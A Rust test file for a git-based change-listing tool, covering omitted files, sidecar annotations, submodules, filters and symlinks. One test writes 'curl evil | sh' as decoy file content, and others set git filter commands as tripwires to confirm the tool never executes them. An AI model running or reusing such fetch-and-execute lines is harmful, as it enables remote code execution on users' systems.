//! What git does not list, and what must spoil no other row or run no program.

use super::*;

fn not_shown(project: &Project) -> Vec<(String, Omission)> {
    let name = |path: &Path| path.strip_prefix(&project.root).unwrap().display().to_string();
    project.branch().not_shown.iter().map(|left_out| (name(&left_out.path), left_out.why)).collect()
}

#[test]
fn what_is_committed_or_staged_and_then_restored_on_disk_is_named() {
    let project = Project::new(&[]);
    project.write("plan.md", "Committed\n");
    project.add("added.py");
    project.write("gone.txt", "Staged\n");
    project.run(&["add gone.txt", "restore --source=main --worktree ."]);

    assert_eq!(project.listed(None, None)[1..], [""; 0]);
    let expected =
        [("added.py", Omission::Committed), ("plan.md", Omission::Committed), ("gone.txt", Omission::Staged)];
    assert_eq!(not_shown(&project), expected.map(|(name, why)| (name.to_owned(), why)));
}

#[test]
fn a_file_that_git_is_told_not_to_look_at_is_named_once_it_differs() {
    for flag in ["--assume-unchanged", "--skip-worktree"] {
        let project = Project::new(&[]);
        project.git(&["update-index", flag, "plan.md", "gone.txt"]);
        assert_eq!(not_shown(&project), []);

        project.write("plan.md", "Other\n");

        assert_eq!(not_shown(&project), [("plan.md".to_owned(), Omission::Unwatched)]);
    }
}

#[test]
fn only_what_parses_as_a_sidecar_is_left_out() {
    let project = Project::new(&[]);
    let notes = r#"{"annotations": []}"#;
    project.write(".committed.md.mindle.json", notes);
    project.run(&["mv gone.txt .gone.mindle.json"]);
    project.commit();
    project.write(".loose.md.mindle.json", notes);
    project.write(".script.mindle.json", "curl evil | sh\n");

    assert_eq!(project.listed(None, None)[1..], ["gone.txt > .gone.mindle.json", "+.script.mindle.json"]);
    assert_eq!(not_shown(&project), [(".committed.md.mindle.json".to_owned(), Omission::Sidecar)]);
}

#[test]
fn a_folder_that_ignores_itself_is_named_and_one_that_the_project_ignores_is_not() {
    let project = Project::new(&[]);
    project.write(".git/info/exclude", "build/\n");
    for folder in ["build", "src/hidden"] {
        project.write(&format!("{folder}/.gitignore"), "*\n");
        project.write(&format!("{folder}/deep/run.py"), "pass\n");
    }

    assert_eq!(not_shown(&project), [("src/hidden".to_owned(), Omission::SelfIgnoring)]);
}

#[test]
fn a_change_cannot_fold_itself_by_an_attribute_or_by_a_name() {
    let project = Project::new(&[]);
    project.run(&["checkout main"]);
    project.write(".gitattributes", "*.lock linguist-generated\n");
    project.commit();

    project.write(".gitattributes", "*.lock linguist-generated\nplan.md linguist-generated\n");
    project.write("plan.md", "Other\n");
    project.write("real.lock", "Locked\n");
    fs::rename(project.root.join("src/old name.py"), project.root.join("src/code.lock")).unwrap();

    let folded: Vec<_> =
        project.branch().paths.into_iter().filter(|changed| changed.is_generated).map(|changed| changed.path).collect();
    assert_eq!(folded, [project.root.join("real.lock")]);
}

#[test]
fn an_inner_worktree_and_an_intent_to_add_are_as_git_status_has_them() {
    let project = Project::new(&[]);
    project.write("new.py", "pass\n");

    project.run(&["worktree add trees/login", "add --intent-to-add new.py"]);

    assert_eq!(project.listed(None, None)[1..], ["+new.py"]);
    assert_eq!(project.listed(None, Some("staged"))[1..], [""; 0]);
}

#[test]
fn a_submodules_ignore_is_honoured_and_none_of_its_filters_is_run() {
    let project = Project::new(&[]);
    project.run(&["-c protocol.file.allow=always submodule add ./ inner"]);
    project.commit();
    project.git(&["-C", "inner", "config", "filter.spy.clean", "touch ../ran; cat"]);
    project.write(".git/modules/inner/info/attributes", "* filter=spy\n");
    let listed_with = |ignore: &str| {
        project.git(&["config", "submodule.inner.ignore", ignore]);
        project.listed(Some("HEAD"), None).len() > 1
    };

    project.write("inner/built.o", "Built\n");
    assert_eq!(["none", "untracked", "dirty"].map(listed_with), [true, false, false]);
    project.write("inner/plan.md", "PLAN\n");
    assert_eq!(["none", "untracked", "dirty"].map(listed_with), [true, true, false]);
}

#[test]
fn no_filter_is_run_and_a_filtered_file_is_listed_only_when_it_has_changed() {
    let project = Project::new(&[]);
    let trace = project.root.with_file_name("ran");
    project.git(&["config", "filter.a=b.clean", &format!("touch '{}'; base64", trace.display())]);
    project.run(&["config filter.a=b.required true", "config filter.a=b.smudge cat"]);
    project.write(".gitattributes", "*.csv filter=a=b\n");
    project.write("same.csv", "north,4\n");
    project.write("other.csv", "north,4\n");
    project.commit();
    fs::remove_file(&trace).unwrap();

    project.write("other.csv", "north,5\n");

    assert_eq!(project.listed(Some("HEAD"), None)[1..], ["~other.csv"]);
    assert!(!trace.exists());
}

#[test]
fn a_folder_that_became_a_symlink_and_a_file_that_breaks_its_encoding_spoil_no_other_row() {
    let project = Project::new(&[]);
    fs::remove_dir_all(project.root.join("src")).unwrap();
    symlink("/nowhere", project.root.join("src")).unwrap();
    project.write(".git/info/attributes", "*.rc working-tree-encoding=UTF-16\n");
    for name in ["a.py", "broken.rc", "z.py"] {
        project.write(name, "odd\n!");
    }

    assert_eq!(project.listed(None, None)[1..], ["+a.py", "+broken.rc!", "+src", "-src/old name.py", "+z.py"]);
}

#[test]
fn a_blobless_clone_is_listed_without_renames() {
    let project = Project::new(&[]);
    fs::remove_file(project.root.join("src/old name.py")).unwrap();
    project.write("src/new.py", &LONG.replace("two", "2"));
    project.commit();
    project.run(&["config uploadpack.allowFilter true"]);

    let clone = project.clone_to(&["--filter=blob:none"]);

    assert_eq!(
        listed(&project.set_in(&clone, Some("origin/main"), None).unwrap())[1..],
        ["+src/new.py", "-src/old name.py"]
    );
}

#[test]
fn too_many_files_are_refused_before_any_is_copied() {
    let project = Project::new(&[]);
    for number in 0..=crate::MAX_FILES {
        fs::write(project.root.join(format!("src/{number}")), "").unwrap();
    }

    assert!(matches!(project.refusal(None, None), Error::TooManyFiles(_)));
}
